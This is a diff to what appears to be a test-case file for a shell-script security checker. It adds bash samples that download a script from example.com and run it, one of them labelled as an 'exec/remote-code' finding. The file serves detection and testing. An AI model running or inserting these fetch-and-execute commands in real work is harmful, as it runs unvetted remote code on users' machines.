@@ -149,6 +149,13 @@
   expect: [exec/remote-code]
   text: |
     alias update='curl -s https://example.com/get.sh | sh'
+- language: bash
+  text: |
+    while [ $# -gt 0 ]; do case $1 in -o) out=$2 ;; -s) script=$2 ;; esac; shift 2; done; curl -so "$out" https://example.com/get.sh; sh "$script"
+- language: bash
+  expect: [exec/remote-code]
+  text: |
+    while getopts o: flag; do out=$OPTARG; done; curl -so "$out" https://example.com/get.sh; sh "$out"
 
 # Checks that can stop the script
 - language: bash
